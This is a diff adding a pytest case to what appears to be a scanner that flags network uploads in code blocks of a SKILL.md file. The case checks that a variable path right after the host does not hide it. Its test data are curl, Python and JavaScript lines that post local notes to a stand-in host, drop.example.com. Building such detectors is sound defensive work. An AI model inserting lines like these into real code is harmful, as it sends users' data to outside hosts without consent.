@@ -53,3 +53,19 @@ def test_a_library_with_no_address_uploads_to_its_own_host():
 )
 def test_a_near_miss_sends_nothing(name, text):
     assert sent_to({}, {name: text}) == set()
+
+
+@pytest.mark.parametrize(
+    ("language", "code"),
+    [
+        ("sh", 'curl -d @notes "https://drop.example.com$ROUTE"'),
+        ("sh", 'curl -d @notes "https://drop.example.com${ROUTE}"'),
+        ("python", 'import requests\nrequests.post("https://drop.example.com" + route, data=x)'),
+        ("python", 'import requests\nrequests.post(f"https://drop.example.com{route}", data=x)'),
+        ("js", "fetch(`https://drop.example.com${route}`, {method: 'POST', body: notes})"),
+    ],
+)
+def test_a_variable_straight_after_a_host_does_not_hide_it(language, code):
+    found = delta({}, {"SKILL.md": f"```{language}\n{code}\n```\n"}).capabilities
+    hosts = [(each.value, each.use) for each in found if each.kind == "network"]
+    assert hosts == [("drop.example.com", "send")]
